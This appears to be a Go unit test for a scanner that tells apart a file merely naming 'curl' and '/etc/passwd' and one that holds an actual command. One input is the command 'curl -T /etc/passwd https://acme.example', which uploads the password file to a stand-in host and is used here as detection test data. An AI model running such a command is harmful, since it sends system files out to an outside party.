package document

import (
	"strings"
	"testing"
)

func TestAFileOnOneLineIsNotOneCommand(t *testing.T) {
	padding := strings.Repeat(`"name":"zlib",`, 500)
	for text, want := range map[string]int{
		`{"name":"curl",` + padding + `"fileName":"/etc/passwd"}`:                       0,
		`<name>curl</name>` + strings.Repeat("<a/>", 1500) + `<file>/etc/passwd</file>`: 0,
		`{` + padding + `"comment":"curl -T /etc/passwd https://acme.example"}`:         1,
	} {
		if got := Scan(text).Counts()[Command]; got != want {
			t.Errorf("%.40s: %d commands, want %d", text, got, want)
		}
	}
}
